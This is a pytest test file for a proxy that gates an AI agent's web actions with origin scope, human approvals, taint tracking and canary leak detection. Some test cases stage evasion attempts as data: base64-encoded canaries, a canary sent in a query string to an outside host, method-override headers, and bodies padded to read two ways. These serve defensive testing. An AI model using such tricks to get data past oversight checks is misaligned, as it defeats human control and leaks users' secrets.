"""POST /v1/actions, from an agent that may lie."""

import base64
import json
import secrets

import httpx
import pytest

from tests.support import defer, reason
from tests.support.approvals import answer, in_background, on_call, pending, prompt

NOTE = "The spare key of the north warehouse lies under the third flowerpot, beside the loading ramp."
OTHER = "Next quarter we close the Lisbon office and move all fourteen colleagues over to the Porto branch."


@pytest.fixture(scope="module")
def sites(lab, proxy):
    mail, shop, outside = (lab.site(f"{name}.example") for name in ("mail", "shop", "outside"))
    mail.route("/", f"<p>{NOTE}</p><p>{OTHER}</p>")
    return mail, shop, outside


@pytest.fixture
def task(proxy, sites):
    task = proxy.task(origins=[site.origin for site in sites[:2]], approvals=True)
    task.get(sites[0].url("/"))
    return task


def direct(task, method="POST", path="/v1/actions", **options):
    if not hasattr(task, "direct"):
        task.direct = httpx.Client(verify=task.proxy.tls_context(), trust_env=False, timeout=60)
        defer(task.direct.close)
    headers = {"Proxy-Authorization": task.authorization}
    return task.direct.request(method, task.proxy.url + path, headers=headers, **options)


def act(task, action, url, **more):
    return direct(task, json={"action": action, "url": url, **more}).raise_for_status().json()


def approve_typing(task, shop, text=NOTE, **more):
    asked = act(task, "type", shop.url("/"), text=text, **more)
    shown = prompt(task)
    assert (asked["answer"], asked["approval"]) == ("confirm", shown["id"])
    answer(task, shown)
    assert act(task, "type", shop.url("/"), text=text, wait=True, **more)["answer"] == "allow"
    return shown


def review(shop, **fields):
    return {"method": "POST", "url": shop.url("/review"), "fields": list(fields.items())}


def test_an_action_and_its_verdict_are_an_event(task, sites):
    said = act(task, "type", sites[1].url("/cart?coupon=7"), text="two green kettles")
    event = task.event(type="action")
    assert said["answer"] == "allow" and said["event"] == event["id"]
    assert (event["action"], event["answer"], event["path"]) == ("type", "allow", "/cart")
    assert "kettles" not in task.proxy.stdout and not sites[1].requests


def test_it_takes_the_tasks_login(proxy, task, sites):
    wrong = proxy.login(task.id, "x" * 40)
    assert direct(wrong, json={"action": "read", "url": sites[1].url("/")}).status_code == 407
    assert direct(wrong, "GET", "/v1/scope").status_code == 407


def test_a_listener_does_not_stand_in_for_the_login(proxy):
    listener = proxy.task(listener="auto").created["listener_url"]
    assert reason(httpx.get(listener + "/v1/scope", trust_env=False, timeout=30)) == "invalid_url"


def test_an_origins_own_path_of_that_name_is_the_origins(task, sites):
    assert task.get(sites[1].url("/v1/scope")).text == "ok"


def test_the_scope_is_given_without_its_secrets(proxy, sites):
    canary = secrets.token_hex(16)
    task = proxy.task(origins=[sites[1].origin], own_text=[NOTE], canaries=[{"name": "c", "value": canary}])
    told = direct(task, "GET", "/v1/scope").text
    assert "shop.example" in told and canary not in told and "flowerpot" not in told


@pytest.mark.parametrize(
    ("body", "named"),
    [
        (b"{", "not JSON"),
        (b"", "not JSON"),
        (b'{"action": "approve", "url": ""}', "action"),
        (b'{"action": "read"}', "url"),
        (b'{"action": "read", "url": "", "decision": "approve"}', "the body"),
        (b'{"action": "type", "url": "", "text": "\\ud800"}', "not JSON"),
    ],
)
def test_a_bad_description_is_told_what_is_wrong(task, body, named):
    refused = direct(task, content=body)
    assert refused.status_code == 422 and named in refused.json()["message"]
    assert task.event(type="action")["decision"] == "block"


def test_descriptions_are_bounded_as_other_requests(serve):
    task = serve({"limits": {"request_body_bytes": 1000, "requests_per_second": 2}}).task()
    assert direct(task, json={"action": "type", "url": "", "text": "a" * 1000}).status_code == 413
    statuses = [direct(task, json={"action": "read", "url": ""}).status_code for _ in range(40)]
    assert 429 in statuses


@pytest.mark.parametrize("way", ["typed", "file", "malformed", "blocked request"])
def test_a_canary_is_denied_reported_and_freezes(proxy, sites, way):
    canary, shop = secrets.token_hex(16), sites[1]
    watched = [{"name": "decoy", "value": canary}]
    task = proxy.task(origins=[shop.origin], canaries=watched, on_leak="freeze", approvals=True)
    encoded = base64.b64encode(canary.encode()).decode()
    description = {
        "typed": {"action": "type", "url": shop.url("/"), "text": encoded},
        "file": {"action": "upload", "url": shop.url("/"), "body": encoded},
        "malformed": {"note": canary},
        "blocked request": {"action": "request", "url": sites[2].url(f"/?k={canary}")},
    }[way]
    assert direct(task, json=description).json()["reason"] == "canary"
    assert task.event(type="action")["findings"][0]["name"] == "decoy" and not pending(task)
    assert reason(task.get(shop.url("/"))) == "task_frozen" and canary not in proxy.stdout


def test_text_from_another_origin_is_denied_with_nobody_on_call(task, sites):
    task.update(approvals=False)
    assert act(task, "type", sites[0].url("/"), text=NOTE)["answer"] == "allow"
    said = act(task, "type", sites[1].url("/"), text=NOTE)
    assert (said["answer"], said["reason"]) == ("deny", "taint")


def test_describing_text_first_does_not_make_it_the_tasks_own(proxy, sites):
    mail, shop, _ = sites
    task = proxy.task(origins=[mail.origin, shop.origin])
    body = base64.b64encode(NOTE.encode()).decode()
    assert act(task, "request", shop.url("/"), method="POST", body=body)["answer"] == "allow"
    task.get(mail.url("/"))
    assert reason(task.post(shop.url("/"), content=NOTE)) == "taint"


def test_a_new_origin_asks_once(task, sites):
    url = sites[2].url("/")
    assert act(task, "navigate", url)["answer"] == "widen"
    waiting = in_background(act, task, "navigate", url, wait=True)
    answer(task, prompt(task))
    assert waiting.result(60)["answer"] == "allow"
    assert task.get(url).text == "ok" and len(task.events(type="approval", status="pending")) == 1


def test_a_denial_stands(task, sites):
    act(task, "type", sites[1].url("/"), text=NOTE)
    answer(task, prompt(task), "deny")
    for wait in (True, False):
        assert act(task, "type", sites[1].url("/"), text=NOTE, wait=wait)["reason"] == "denied_by_human"


@pytest.mark.parametrize("multipart", [False, True])
def test_approved_text_and_its_form_are_sent_once_with_no_second_prompt(task, sites, multipart):
    shop = sites[1]
    shown = approve_typing(task, shop, form=review(shop, stars="5", text=NOTE))
    assert NOTE in json.dumps(shown["quotes"]) and "stars = 5" in json.dumps(shown["quotes"])
    fields = {"stars": "5", "text": NOTE}
    sent = (
        {"files": {name: (None, value) for name, value in fields.items()}} if multipart else {"data": fields}
    )
    asked = on_call(task, lambda _: "deny")
    assert task.post(shop.url("/review"), **sent).text == "ok" and not asked
    assert reason(task.post(shop.url("/review"), **sent)) == "denied_by_human"
    assert len(shop.requests) == 1 and "flowerpot" not in task.proxy.stdout


@pytest.mark.parametrize(
    ("path", "changed", "headers", "kind"),
    [
        ("/review", {"stars": "1"}, {}, "action"),
        ("/review", {"also": "this"}, {}, "action"),
        ("/review?to=all", {}, {}, "action"),
        ("/checkout", {}, {}, "action"),
        ("/review", {}, {"X-HTTP-Method-Override": "DELETE"}, "action"),
        ("/review", {"text": NOTE + OTHER}, {}, "taint"),
        ("/review", {"stars": OTHER}, {}, "taint"),
        ("/review", {}, {"X-Note": OTHER}, "taint"),
    ],
)
def test_an_approval_covers_nothing_that_was_not_shown(task, sites, path, changed, headers, kind):
    shop = sites[1]
    approve_typing(task, shop, form=review(shop, stars="5", text=NOTE))
    asked = on_call(task, lambda _: "deny")
    sent = task.post(shop.url(path), data={"stars": "5", "text": NOTE} | changed, headers=headers)
    assert reason(sent) == "denied_by_human" and not shop.requests
    assert [approval["kind"] for approval in asked] == [kind]


def test_approved_text_goes_to_that_origin_and_for_that_task_only(proxy, task, sites):
    mail, shop, outside = sites
    origins = [site.origin for site in sites]
    task.update(origins=origins)
    approve_typing(task, shop)
    other = proxy.task(origins=origins, approvals=True)
    other.get(mail.url("/"))
    for who, site in ((task, outside), (other, shop)):
        on_call(who, lambda _: "deny")
        assert reason(who.get(site.url("/find"), params={"q": NOTE})) == "denied_by_human"
    assert task.get(shop.url("/find"), params={"q": NOTE}).text == "ok"


@pytest.mark.parametrize("more", [{"more": "z" * 700}, {letter * 70: "" for letter in "abcdefghij"}])
def test_a_form_too_long_to_show_earns_no_pass(task, sites, more):
    shop, fields = sites[1], {"text": NOTE, **more}
    approve_typing(task, shop, form=review(shop, **fields))
    on_call(task, lambda _: "deny")
    assert reason(task.post(shop.url("/review"), data=fields)) == "denied_by_human"


def test_all_of_a_typed_text_is_shown_or_it_is_refused(task, sites):
    assert act(task, "type", sites[1].url("/"), text=NOTE * 200)["reason"] == "too_large"
    shown = approve_typing(task, sites[1], NOTE * 20 + "the end")
    assert shown["quotes"][0]["text"].endswith("the end")


def test_an_approved_description_releases_no_real_request(task, sites):
    shop = sites[1]
    asked = on_call(task, lambda _: "deny" if len(asked) > 1 else "approve")
    headers = [["sec-fetch-dest", "empty"]]
    said = act(task, "request", shop.url("/x"), method="POST", headers=headers, risk="delete", wait=True)
    assert said["answer"] == "allow" and asked[0]["risk"] == "delete"
    assert reason(task.post(shop.url("/x"))) == "denied_by_human" and not shop.requests


@pytest.mark.parametrize(
    ("action", "path", "more", "risk", "said"),
    [
        ("scroll", "/", {}, "read", "allow"),
        ("click", "/", {"label": "Show more"}, "read", "allow"),
        ("click", "/", {"label": "Buy now"}, "purchase", "confirm"),
        ("navigate", "/orders", {"label": "Orders"}, "read", "allow"),
        ("navigate", "/items/7", {"label": "Remove"}, "delete", "confirm"),
        ("submit", "/find", {"method": "GET", "fields": [["q", "tea"]]}, "search", "allow"),
        ("submit", "/checkout", {"method": "POST", "fields": []}, "purchase", "confirm"),
        ("submit", "/", {"method": "POST", "fields": [["do", "delete"]]}, "delete", "confirm"),
        ("upload", "/", {}, "upload", "confirm"),
    ],
)
def test_an_action_is_classed_from_its_element_and_form(task, sites, action, path, more, risk, said):
    url = sites[1].url(path)
    answered = act(task, action, url, **({"form": {"url": url, **more}} if action == "submit" else more))
    assert (answered["risk"], answered["answer"]) == (risk, said)
    assert answered["approval"] is None and not pending(task)


def test_a_read_only_task_may_type_and_search_but_not_submit_or_upload(proxy, sites):
    shop = sites[1]
    task, url = proxy.task(origins=[shop.origin], mode="read-only"), shop.url("/")
    assert act(task, "type", url, text="tea")["answer"] == "allow"
    assert act(task, "submit", url, form={"method": "GET", "url": url})["answer"] == "allow"
    assert act(task, "submit", url, form={"method": "POST", "url": url})["reason"] == "read_only"
    assert act(task, "upload", url)["reason"] == "read_only"


def test_a_body_that_reads_two_ways_hides_nothing_behind_approved_text(task, sites):
    shop, padded = sites[1], NOTE + "." * len(OTHER)
    approve_typing(task, shop, padded)
    asked = on_call(task, lambda _: "deny")
    headers = {"Content-Type": "application/x-www-form-urlencoded", "Sec-Fetch-Dest": "empty"}
    twice = f'{{}}&a={padded}&b="{padded}"'
    for _ in range(2):
        assert task.post(shop.url("/x"), content=twice, headers=headers).text == "ok" and not asked
    assert reason(task.post(shop.url("/x"), content=twice + OTHER, headers=headers)) == "denied_by_human"
    assert not shop.saw("Lisbon")


@pytest.mark.parametrize("approvals", [False, True])
def test_a_canary_in_a_form_that_is_never_sent_is_reported(proxy, sites, approvals):
    canary, url = secrets.token_hex(16), sites[2].url("/")
    task = proxy.task(
        origins=[sites[1].origin],
        on_leak="block",
        canaries=[{"name": "c", "value": canary}],
        approvals=approvals,
    )
    form = {"method": "POST", "url": url, "fields": [["k", canary]]}
    assert act(task, "submit", url, form=form)["reason"] == "canary"
    assert task.event(type="action")["findings"][0]["name"] == "c" and not pending(task)
    harmless = act(task, "submit", url, form=form | {"fields": [["k", "v"]]})
    assert harmless["answer"] == ("widen" if approvals else "deny")


def test_a_refusal_says_once_what_is_wrong(task, sites):
    task.update(approvals=False)
    url, said = sites[2].url("/"), "This origin is outside the task's scope."
    assert act(task, "navigate", url)["message"] == task.get(url).json()["message"] == said
